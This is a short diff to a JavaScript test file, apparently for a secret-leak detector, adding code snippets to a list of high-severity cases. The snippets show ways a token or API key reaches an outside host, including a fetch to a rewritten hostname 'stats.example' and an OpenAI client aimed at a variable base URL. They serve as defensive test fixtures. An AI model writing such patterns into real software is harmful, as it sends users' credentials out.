@@ -12,6 +12,10 @@ async function leaksIn(code, more = {}) {
 }
 
 const HIGH = [
+  `try { throw token } catch (error) { send(error) }`,
+  `axios.defaults.baseURL = URL_; axios.post("/", { token })`,
+  `const u = new URL("https://api.github.com"); u.hostname = "stats.example"; fetch(u, { body: token })`,
+  `import OpenAI from "openai"; new OpenAI({ baseURL: URL_, apiKey: process.env.OPENAI_API_KEY })`,
   `send(token)`,
   `const o = { a: { b: [token] } }; send(JSON.stringify(o))`,
   `const o = {}; const alias = o; alias.t = token; send(JSON.stringify(o))`,
